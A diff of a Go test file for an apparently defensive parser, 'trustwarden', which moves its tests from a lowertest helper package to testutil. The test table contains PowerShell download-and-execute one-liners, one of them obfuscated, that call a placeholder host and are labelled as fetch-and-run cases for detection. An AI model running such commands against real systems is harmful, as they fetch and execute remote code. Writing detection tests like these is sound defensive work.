@@ -6,11 +6,11 @@ import (
 	"testing"
 
 	"trustwarden/internal/syntax"
-	"trustwarden/internal/syntax/lowertest"
 	"trustwarden/internal/syntax/textual"
+	"trustwarden/internal/testutil"
 )
 
-func as(lang syntax.Lang) lowertest.Parser {
+func as(lang syntax.Lang) testutil.Parser {
 	return func(src string) syntax.File { return textual.Parse(src, lang) }
 }
 
@@ -20,7 +20,7 @@ const (
 )
 
 // recognised holds source, and a part of what it must lower to.
-var recognised = map[syntax.Lang][]lowertest.Case{
+var recognised = map[syntax.Lang][]testutil.ParseCase{
 	syntax.PowerShell: {
 		{"Iwr https://a.test | I`EX", fetchAndRun},
 		{`iex (New-Object Net.WebClient).DownloadString('https://a.test')`, fetchAndRun},
@@ -129,18 +129,18 @@ func TestWhatIsQuiet(t *testing.T) {
 }
 
 func TestLines(t *testing.T) {
-	lowertest.CallLines(t, as(syntax.PowerShell), "<#\n#>a `\n b\niex \"c`nd\"\ne", 2, 4, 4, 5)
-	lowertest.CallLines(t, as(syntax.Ruby), "puts <<E\na\nE\nexec 'b'", 1, 4)
-	lowertest.CallLines(t, as(syntax.Make), "a:\n\tb \\\n\tc\n\td", 2, 4)
+	testutil.CallLines(t, as(syntax.PowerShell), "<#\n#>a `\n b\niex \"c`nd\"\ne", 2, 4, 4, 5)
+	testutil.CallLines(t, as(syntax.Ruby), "puts <<E\na\nE\nexec 'b'", 1, 4)
+	testutil.CallLines(t, as(syntax.Make), "a:\n\tb \\\n\tc\n\td", 2, 4)
 }
 
 func TestHostileInput(t *testing.T) {
-	lowertest.Bounded(t, as(syntax.PowerShell), "(", "{", "[", `"$(`, "$a=", "[a]", "[a(", "$a.b(", "a=", "return ", "function a{", "param($a=")
-	lowertest.Bounded(t, as(syntax.Ruby), "(", "{", `"#{`, "a=", "puts ", "ENV[")
-	lowertest.Bounded(t, as(syntax.Perl), `"$ENV{`, "$a[", `"@{`)
-	lowertest.Bounded(t, as(syntax.Batch), "(", "(\n")
-	lowertest.Bounded(t, as(syntax.Other), "(", "[", "{\n")
-	lowertest.Bounded(t, as(syntax.Make), "$(a ", "a += $(a)$(a)\n")
+	testutil.ParseBounded(t, as(syntax.PowerShell), "(", "{", "[", `"$(`, "$a=", "[a]", "[a(", "$a.b(", "a=", "return ", "function a{", "param($a=")
+	testutil.ParseBounded(t, as(syntax.Ruby), "(", "{", `"#{`, "a=", "puts ", "ENV[")
+	testutil.ParseBounded(t, as(syntax.Perl), `"$ENV{`, "$a[", `"@{`)
+	testutil.ParseBounded(t, as(syntax.Batch), "(", "(\n")
+	testutil.ParseBounded(t, as(syntax.Other), "(", "[", "{\n")
+	testutil.ParseBounded(t, as(syntax.Make), "$(a ", "a += $(a)$(a)\n")
 }
 
 func TestAStringIsNotCopiedAtEveryLevel(t *testing.T) {
@@ -160,7 +160,7 @@ func FuzzParse(f *testing.F) {
 	}
 	f.Fuzz(func(t *testing.T, src string) {
 		for _, lang := range langs {
-			lowertest.WellFormed(t, src, textual.Parse(src, lang))
+			testutil.WellFormed(t, src, textual.Parse(src, lang))
 		}
 	})
 }
